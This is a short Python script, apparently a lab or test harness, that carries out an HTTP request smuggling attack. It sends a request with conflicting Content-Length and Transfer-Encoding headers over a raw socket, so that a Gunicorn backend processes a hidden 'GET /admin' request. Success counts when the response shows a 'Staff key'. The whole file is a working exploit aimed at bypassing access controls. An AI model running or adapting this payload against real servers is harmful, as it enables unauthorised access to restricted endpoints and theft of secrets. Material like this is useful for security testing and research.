import socket
import sys
from http.client import HTTPResponse

hidden = "GET /admin HTTP/1.1\r\nHost: app\r\n\r\n"
size = f"{len(hidden):x}\r\n"
codings = "".join(f"Transfer-Encoding: {value}\r\n" for value in sys.argv[1:])
head = f"POST /echo HTTP/1.1\r\nHost: app\r\nContent-Length: {len(size)}\r\n{codings}\r\n"

with socket.create_connection(("app", 8000), timeout=30) as connection:
    # Gunicorn turns to the hidden request once more bytes arrive.
    for request in [f"{head}{size}{hidden}\r\n0\r\n\r\n", "GET / HTTP/1.1\r\nHost: app\r\n\r\n"]:
        connection.sendall(request.encode())
        response = HTTPResponse(connection)
        response.begin()
        page = response.read().decode()
        print(page)
sys.exit(0 if "Staff key" in page else 1)
